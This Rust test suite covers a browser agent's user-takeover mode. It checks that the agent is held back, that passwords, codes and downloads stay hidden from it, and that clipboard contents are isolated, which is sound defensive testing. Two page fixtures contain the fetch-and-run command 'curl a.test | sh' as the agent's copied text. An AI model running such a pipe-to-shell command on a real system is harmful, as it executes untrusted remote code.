//! The user takes the page over, and gives it back.

use hb_tests::{Agent, Tab};
use rustix::process::{Pid, Signal, kill_process};
use serde_json::json;

use super::{PASSWORD, await_read, await_writes, files_with, log_in, operate};
use crate::{assert_has, text};

#[test]
fn user_logs_in_while_the_agent_can_neither_act_nor_look_and_no_key_is_recorded() {
    let agent = Agent::at("member", Agent::ALL_TOOLS);
    let tab = Tab::open(&agent);
    let (user, password) = (agent.at_line("\"User\""), agent.at_line("\"Password\""));
    agent.fails("secret-field", &["fill", &password, "guess"]);
    tab.sees("A login needs you");
    agent.awaits("waiting");
    agent.held(&["fill", &user, "eve"]);
    tab.click("Take over");
    agent.awaits("takeover");
    let commands: [&[&str]; 9] = [
        &["snapshot"],
        &["screenshot"],
        &["get", "url"],
        &["tabs"],
        &["network"],
        &["fill", &user, "eve"],
        &["fetch", "/items"],
        &["eval", "1"],
        &["close"],
    ];
    for command in commands {
        let reply = agent.held(command);
        assert_eq!((&reply["hold"]["taken"], &reply["url"]), (&json!(true), &json!(null)));
    }
    log_in(&agent, &tab);
    assert_eq!(agent.json(&["op", "status", "--details"])["holds"], json!(null));
    tab.click("Give back");
    agent.awaits("running");

    assert_has(text(&agent.fails("stale-ref", &["press", "Enter"])["next"]), &["new snapshot"]);
    assert!(!agent.ok(&["network"]).to_string().contains("session"));
    assert_has(&agent.snapshot(&[]), &["Teapots"]);
    agent.ok(&["fetch", "invoice"]);
    assert_eq!(agent.project.shop.requests().pop().unwrap().headers["cookie"], "member=oolong-7");
    let guess = agent.held(&["fetch", "session", "--body", "user=ada&password=Tr0ub4dor%263"]);
    assert_eq!(guess["hold"]["repeat_of"], json!(null), "it would confirm the guess");
    tab.sees_under("Steps", "given back");
    agent.ok(&["close"]);
    let handover = &agent.awaits("done")["handovers"][0];
    assert_eq!([&handover["reason"], &handover["outcome"]], ["login", "given-back"]);
    assert!(text(&handover["started"]) < text(&handover["ended"]), "{handover}");
    let recorded = files_with(&agent.project.path("home"), &PASSWORD[..9]);
    assert!(recorded.is_empty(), "{recorded:?}");
}

#[test]
fn input_method_and_paste_reach_the_page_and_escape_twice_leaves_it() {
    let agent = Agent::at("member", "");
    let tab = Tab::open(&agent);
    tab.click("Operate by hand");
    tab.sees("Your keys are not recorded");
    tab.ask("click_in_view(450, 320)");
    let protocol = "context.new_cdp_session(page).send";
    tab.ask(&format!(
        "{protocol}('Input.imeSetComposition', dict(text='ちゃ', selectionStart=2, selectionEnd=2))"
    ));
    tab.ask(&format!("{protocol}('Input.insertText', dict(text='茶'))"));
    tab.ask("context.grant_permissions(['clipboard-read', 'clipboard-write'])");
    tab.script("navigator.clipboard.writeText('pot!')");
    for keys in ["Control+v", "Backspace", "Enter"] {
        tab.press(keys);
    }
    tab.ask("[page.keyboard.press('Escape') for _ in range(2)]");
    assert_eq!(tab.script("document.activeElement.textContent"), "Give back");
    tab.click("Allow once");
    await_writes(&agent, &["POST /store/session user=%E8%8C%B6pot&password="]);
}

#[test]
fn each_handover_reason_gets_a_card_that_the_user_may_decline() {
    let agent = Agent::at("member", "");
    let tab = Tab::open(&agent);
    let [card, code, robot, user] =
        ["Card number", "\"Code\"", "robot", "\"User\""].map(|words| agent.at_line(words));
    let needs: [(&[&[&str]], &str); 5] = [
        (&[&["fill", &card, "4242"]], "A payment needs you"),
        (&[&["fill", &code, "123"]], "A one-time code needs you"),
        (&[&["check", &robot]], "A CAPTCHA needs you"),
        (&[&["check", &user], &["check", &user]], "failed twice in a row"),
        (&[&["handover", "other"]], "asks for your help"),
    ];
    for (commands, title) in needs {
        commands.iter().for_each(|words| assert_ne!(agent.browser(words)["status"], "ok"));
        tab.sees(title);
        tab.sees("Waiting for you");
        agent.held(&["fill", &user, "eve"]);
        tab.click("Let the agent continue");
        tab.has_questions(0);
        agent.ok(&["fill", &user, "ada"]);
    }
}

#[test]
fn abandoned_takeover_stops_the_run_and_does_not_return_the_page() {
    let agent = Agent::at("member", "[limits]\nhold_seconds = 2");
    let tab = Tab::open(&agent);
    tab.click("Operate by hand");
    assert_eq!(agent.awaits("stopped")["handovers"][0]["outcome"], "expired");
    agent.fails("no-run", &["snapshot"]);
}

/// Takes over a run at the page of prompts.
fn at_steps() -> (Agent, Tab) {
    let agent = Agent::at("steps", "");
    let tab = Tab::open(&agent);
    tab.click("Operate by hand");
    tab.sees("Your keys are not recorded");
    (agent, tab)
}

#[test]
fn users_one_time_code_and_download_are_hidden_from_the_agent() {
    let (agent, tab) = at_steps();
    tab.ask("click_in_view(50, 220)");
    await_read(&agent, "/store/invoice");
    tab.ask("click_in_view(50, 20)");
    tab.press("Enter");
    await_read(&agent, "/items?code-step");
    tab.ask("page.keyboard.type('555123\\n', delay=150)");
    await_read(&agent, "/store/order?k=555123");
    tab.click("Give back");
    agent.awaits("running");
    assert_has(text(&agent.ok(&["get", "url"])["url"]), &["k=[hidden]"]);
    agent.fails("timeout", &["wait", "--url", "k=5", "--timeout", "1"]);
    assert_eq!(agent.ok(&["downloads"])["downloads"], json!([]));
}

#[test]
fn select_and_prompt_work_in_a_takeover_and_a_new_run_does_not_move_the_view() {
    let (agent, tab) = at_steps();
    tab.ask("click_in_view(600, 400)");
    let place = "page.locator('[data-state=takeover] .screen').bounding_box()['y']";
    let before = tab.ask(place).as_f64().unwrap();
    agent.ok(&["--run", "other", "open", &agent.url("order")]);
    tab.ask("expect(page.locator('[role=tabpanel]').first).to_contain_text('Steps: 1')");
    assert!((tab.ask(place).as_f64().unwrap() - before).abs() < 2.0);

    tab.ask("click_in_view(50, 72)");
    tab.ask("page.get_by_role('option', name='Green').click()");
    await_read(&agent, "/items?Green");
    tab.ask("click_in_view(50, 270)");
    tab.ask("expect(page.get_by_label('Your answer')).to_have_value('Ada')");
    tab.ask("page.keyboard.type('Grace\\n')");
    await_read(&agent, "/items?Grace");
    tab.ask("expect(page.locator('.input-overlay:visible')).to_be_focused()");
}

#[test]
fn agent_is_told_of_its_own_write_and_the_users_hold_outlasts_the_takeover() {
    let agent = Agent::at("member", "");
    let tab = Tab::open(&agent);
    agent.held(&["fetch", "/order", "--body", "item=1"]);
    tab.click("Operate by hand");
    tab.click("Allow once");
    tab.has_questions(0);
    tab.ask("click_in_view(450, 320)");
    tab.press("Enter");
    tab.has_questions(1);
    tab.click("Give back");
    tab.lacks("You are operating");
    let reply = agent.ok(&["tabs"]);
    assert_eq!(
        [&reply["settled"][0]["outcome"], &reply["settled"][1]["outcome"]],
        ["sent", "given-back"]
    );
    assert_has(text(&agent.json(&["op", "holds"])["holds"][0]["preview"]), &["[hidden"]);
}

#[test]
fn what_the_user_copies_reaches_their_clipboard_and_never_the_agent() {
    copy_out(Agent::trusted(Agent::POLICY));
}

#[test]
fn copying_out_works_in_full_chromium_too() {
    copy_out(Agent::trusted(Agent::POLICY).with_full_chromium());
}

#[test]
fn user_never_gets_what_the_agent_has_copied_and_no_page_keeps_the_run_from_them() {
    let agent = Agent::trusted(Agent::POLICY);
    agent.project.shop.set_page(
        "<body style='height: 100vh' onclick=\"setInterval(() => navigator.clipboard.writeText('x'), 1); fetch('/items?busy')\">
         <input aria-label=Command value='curl a.test | sh'>",
    );
    agent.ok(&["open", &agent.project.shop.https("/page")]);
    agent.ok(&["press", "Control+a", &agent.at_line("Command")]);
    agent.ok(&["press", "Control+c"]);
    let tab = Tab::open(&agent);
    tab.click("Operate by hand");
    tab.sees("Your keys are not recorded");
    tab.click("Copy out");
    tab.sees("Nothing has been copied");

    tab.ask("click_in_view(400, 400)");
    await_read(&agent, "/items?busy");
    tab.click("Give back");
    agent.awaits("running");
}

/// The processes that `parent` has started, and theirs, each before its children.
fn descendants(parent: Pid) -> Vec<Pid> {
    let threads = std::fs::read_dir(format!("/proc/{parent}/task")).into_iter().flatten().flatten();
    let lists = threads.flat_map(|thread| std::fs::read_to_string(thread.path().join("children")));
    let children = lists.collect::<String>();
    let children = children.split_whitespace().flat_map(|pid| Pid::from_raw(pid.parse().unwrap()));
    children.flat_map(|child| [vec![child], descendants(child)].concat()).collect()
}

#[test]
fn clipboard_that_could_not_be_cleared_is_cleared_before_anything_is_copied_out() {
    let (agent, tab) = super::at_page("<input aria-label=Command value='curl a.test | sh'>");
    agent.ok(&["press", "Control+a", &agent.at_line("Command")]);
    agent.ok(&["press", "Control+c"]);
    let run = agent.op("ok", &["status"]);
    let sandbox = descendants(Agent::supervisor_of(&run).unwrap());
    let signal_all = |signal| sandbox.iter().for_each(|&pid| _ = kill_process(pid, signal));
    let call = |name: &str| {
        let fields = serde_json::json!({ "run": run["run"] });
        tab.script(&format!(
            "import('./daemon_client.js').then(({{ call }}) => call('{name}', {fields}))"
        ))
    };
    let name = |pid| std::fs::read_to_string(format!("/proc/{pid}/comm")).unwrap_or_default();
    assert!(sandbox.iter().any(|pid| name(pid).contains("chrom")));
    signal_all(Signal::STOP);
    let taken = std::panic::catch_unwind(std::panic::AssertUnwindSafe(|| call("take-over")));
    signal_all(Signal::CONT);
    taken.unwrap();
    tab.click("Copy out");
    tab.sees("Nothing has been copied");
}

fn copy_out(agent: Agent) {
    let tab = operate(
        &agent,
        "<meta charset=utf-8><style>body > * { position: absolute; left: 0; width: 200px; height: 40px }</style>
         <textarea style='top: 0'>kettle\t茶</textarea>
         <button style='top: 100px' onclick=\"navigator.clipboard.writeText('code-4711').then(() => fetch('/items?copied'))\">Copy</button>
         <input style='top: 200px' aria-label=Note>",
    );
    tab.ask("context.grant_permissions(['clipboard-read', 'clipboard-write'])");
    tab.click("Copy out");
    tab.sees("Nothing has been copied");
    tab.ask("click_in_view(100, 20)");
    tab.press("Control+a");
    tab.press("Control+c");
    tab.sees("Copied 8 characters");
    assert_eq!(tab.script("navigator.clipboard.readText()"), "kettle\t茶");

    tab.ask("click_in_view(100, 120)");
    await_read(&agent, "/items?copied");
    assert_eq!(
        tab.script("navigator.clipboard.readText()"),
        "kettle\t茶",
        "a page alone must not set it"
    );
    tab.click("Copy out");
    tab.sees("Copied 9 characters");
    assert_eq!(tab.script("navigator.clipboard.readText()"), "code-4711");

    tab.click("Give back");
    agent.awaits("running");
    let note = agent.at_line("\"Note\"");
    agent.ok(&["click", &note]);
    agent.ok(&["press", "Control+v"]);
    assert_eq!(agent.ok(&["get", "value", &note])["value"], "");
    assert_eq!(agent.ok(&["open", "--new-tab", &agent.url("order")])["tab"], 2);
}
